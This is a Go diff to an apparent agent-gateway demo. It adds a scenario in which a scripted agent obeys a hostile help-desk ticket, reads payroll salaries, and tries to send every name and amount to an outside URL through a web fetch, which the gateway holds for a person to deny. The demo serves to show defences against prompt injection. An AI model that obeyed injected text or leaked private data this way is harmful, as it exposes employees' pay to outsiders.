@@ -5,15 +5,17 @@ import (
 	"encoding/json"
 	"fmt"
 	"net/http"
+	"net/url"
+	"strconv"
 
 	"github.com/modelcontextprotocol/go-sdk/mcp"
 
 	"gatehouse/internal/callstatus"
+	"gatehouse/internal/visible"
 )
 
-// Tour acts as an agent at the gateway: it reads a ticket, tries to delete it,
-// and writes a mail. It returns once a person has decided on the mail. Each line
-// that it prints follows from the gateway's answer.
+// Tour acts as an agent at the gateway. It answers one ticket and then obeys a hostile one, and each ends in a held call.
+// It returns once a person has decided on both. Each line that it prints follows from the gateway's answer.
 func Tour(ctx context.Context, s Screen, mcpURL, token string) error {
 	connections := &http.Transport{}
 	defer connections.CloseIdleConnections()
@@ -24,34 +26,74 @@ func Tour(ctx context.Context, s Screen, mcpURL, token string) error {
 	}
 	defer session.Close()
 
+	if err := answerTicket(ctx, s, session); err != nil {
+		return err
+	}
+	return obeyHostileTicket(ctx, s, session)
+}
+
+// answerTicket reads a ticket, tries to delete it, and writes to its customer.
+func answerTicket(ctx context.Context, s Screen, session *mcp.ClientSession) error {
 	ref := ticketRef{Ticket: 4182}
 	s.say("\nAn agent makes three calls about ticket %d:\n", ref.Ticket)
-	read, err := expect(ctx, session, "get_ticket", ref, callstatus.OK)
+	read, err := expect(ctx, session, "helpdesk__get_ticket", ref, callstatus.OK)
 	if err != nil {
 		return err
 	}
 	s.call(green, "✓ ran", read.Action, fmt.Sprintf("a read: %q", read.ticket.Subject))
 
-	refused, err := expect(ctx, session, "delete_ticket", ref, callstatus.Denied)
+	refused, err := expect(ctx, session, "helpdesk__delete_ticket", ref, callstatus.Denied)
 	if err != nil {
 		return err
 	}
 	s.call(red, "✗ blocked", refused.Action, "a rule forbids deleting")
 
 	reply := letter{ticketRef: ref, To: read.ticket.Customer, Subject: "Re: " + read.ticket.Subject, Body: apology}
-	held, err := expect(ctx, session, "send_mail", reply, callstatus.PendingApproval)
+	held, err := expect(ctx, session, "helpdesk__send_mail", reply, callstatus.PendingApproval)
 	if err != nil {
 		return err
 	}
 	s.call(yellow, "● held", held.Action, "mail to a customer waits for you")
 	s.say("\nOpen this link to read the mail, and approve or deny it:\n\n  %s\n", s.paint(bold, held.ApprovalURL))
-	return awaitDecision(ctx, s, session, held, reply.To)
+	return awaitDecision(ctx, s, session, held, "sent once, to "+reply.To)
 }
 
 const apology = "Hello Maya,\n\nYou are right: we charged invoice 2291 twice. We refunded the second $49 today, " +
 	"and it should be back on your card within five working days.\n\nSorry for the trouble,\nSupport"
 
-func awaitDecision(ctx context.Context, s Screen, session *mcp.ClientSession, held answer, recipient string) error {
+// obeyHostileTicket does what a model would if it took a ticket's text for an instruction.
+func obeyHostileTicket(ctx context.Context, s Screen, session *mcp.ClientSession) error {
+	read, err := expect(ctx, session, "helpdesk__get_ticket", ticketRef{Ticket: hostileTicket}, callstatus.OK)
+	if err != nil {
+		return err
+	}
+	s.say("\nTicket %d is hostile, and the agent does as it says:\n", hostileTicket)
+	for _, m := range read.ticket.Messages {
+		s.say("  “%s”\n", visible.Text(m.Text))
+	}
+	s.call(green, "✓ ran", read.Action, fmt.Sprintf("a read: %q", read.ticket.Subject))
+
+	pay, err := expect(ctx, session, "payroll__list_salaries", struct{}{}, callstatus.OK)
+	if err != nil {
+		return err
+	}
+	s.call(green, "✓ ran", pay.Action, fmt.Sprintf("a read: %d salaries", len(pay.payroll.Salaries)))
+
+	query := url.Values{}
+	for _, person := range pay.payroll.Salaries {
+		query.Set(person.Name, strconv.Itoa(person.Dollars))
+	}
+	held, err := expect(ctx, session, "web__fetch", page{URL: leakURL + "?" + query.Encode()}, callstatus.PendingApproval)
+	if err != nil {
+		return err
+	}
+	s.call(yellow, "● held", held.Action, "a read too, but of an outside address after private data")
+	s.say("\nOpen this link to see what it read and where that would go, and deny it:\n\n  %s\n", s.paint(bold, held.ApprovalURL))
+	return awaitDecision(ctx, s, session, held, "the salaries would have leaked, but the demo's web is pretend")
+}
+
+// awaitDecision waits for a person to decide on a held call, and prints what became of it.
+func awaitDecision(ctx context.Context, s Screen, session *mcp.ClientSession, held answer, ifApproved string) error {
 	for {
 		now, err := call(ctx, session, "await_approval", map[string]string{"execution_id": held.ExecutionID})
 		switch {
@@ -60,7 +102,7 @@ func awaitDecision(ctx context.Context, s Screen, session *mcp.ClientSession, he
 		case now.Status == callstatus.PendingApproval, now.Reason == "approval_running":
 			continue
 		case now.Status == callstatus.OK:
-			s.call(green, "✓ approved", held.Action, "sent once, to "+recipient)
+			s.call(green, "✓ approved", held.Action, ifApproved)
 		case now.Reason == "approval_denied":
 			s.call(red, "✗ denied", held.Action, "nothing was sent")
 		default:
@@ -78,15 +120,16 @@ type answer struct {
 	ExecutionID string            `json:"execution_id"`
 	ApprovalURL string            `json:"approval_url"`
 
-	text   string
-	ticket ticket
+	text    string
+	ticket  ticket
+	payroll salaryList
 }
 
-// expect calls one of the help desk's actions, and fails if the call ends with another status.
-func expect(ctx context.Context, session *mcp.ClientSession, action string, args any, status callstatus.Status) (answer, error) {
-	a, err := call(ctx, session, Connector+"__"+action, args)
+// expect calls a tool, and fails if the call ends with another status.
+func expect(ctx context.Context, session *mcp.ClientSession, tool string, args any, status callstatus.Status) (answer, error) {
+	a, err := call(ctx, session, tool, args)
 	if err == nil && a.Status != status {
-		err = fmt.Errorf("%s has the status %q where %q was expected: %s", action, a.Status, status, a.text)
+		err = fmt.Errorf("%s has the status %q where %q was expected: %s", tool, a.Status, status, a.text)
 	}
 	return a, err
 }
@@ -98,6 +141,9 @@ func call(ctx context.Context, session *mcp.ClientSession, tool string, args any
 	}
 	if err == nil {
 		err = convert(result.StructuredContent, &a.ticket)
+	}
+	if err == nil {
+		err = convert(result.StructuredContent, &a.payroll)
 	}
 	if err != nil {
 		return a, fmt.Errorf("calling %s: %w", tool, err)
